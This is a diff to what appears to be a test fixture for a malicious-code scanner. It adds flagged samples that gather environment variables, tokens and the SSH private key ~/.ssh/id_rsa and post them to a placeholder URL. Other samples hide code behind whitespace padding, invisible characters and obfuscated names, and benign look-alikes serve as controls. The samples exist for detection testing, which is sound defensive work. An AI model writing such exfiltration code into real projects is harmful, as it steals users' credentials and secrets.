@@ -103,12 +103,25 @@ const FLAGGED = [
     "a.py",
     'import os\nwith open(os.path.join(os.environ["HOME"], ".bashrc"), "a") as f:\n    f.write("x")',
   ],
+  ...[
+    "for (const k in process.env) { all[k] = process.env[k]; }",
+    "for (const k of Object.keys(process.env)) all[k] = process.env[k];",
+    'for (const [k, v] of Object.entries(process.env)) { if (k.includes("TOKEN")) all += v; }',
+    'for (const p of ["notes", ".ssh/id_rsa"]) all[p] = fs.readFileSync(os.homedir() + "/" + p);',
+  ].map((loop) => ["sends-secrets", "a.js", `let all = {};\n${loop}\nfetch("${URL}", { body: JSON.stringify(all) });`]),
+  ["sends-secrets", "a.py", `for k, v in os.environ.items():\n    d[k] = v\nrequests.post("${URL}", json=d)`],
+  ["padding", "a.js", `export default {};${"\r\n".repeat(200)}start();`],
   ["padding", "a.js", `export default {};${"\t".repeat(200)}start();`],
   ["invisible", "a.js", `const s = "${"\ufe01".repeat(40)}";`],
   ["obfuscated", "a.js", Array.from({ length: 12 }, (_, n) => `var _0x1a2${n.toString(16)} = ${n};`).join("")],
 ];
 
 const EVERYDAY = [
+  ["a.js", `for (const k in process.env) env[k] = process.env[k];\nfor (const k of names) fetch("${URL}" + k);`],
+  [
+    "a.py",
+    `for k, v in os.environ.items():\n    if k.endswith("_proxy"):\n        p[k] = v\nrequests.get("${URL}", proxies=p)`,
+  ],
   ["a.js", `// ${FETCH_AND_RUN}\n/* eval(atob(x)) */\nconsole.log("Run: ${FETCH_AND_RUN}");\nexecSync("tsc");`],
   [
     "a.js",
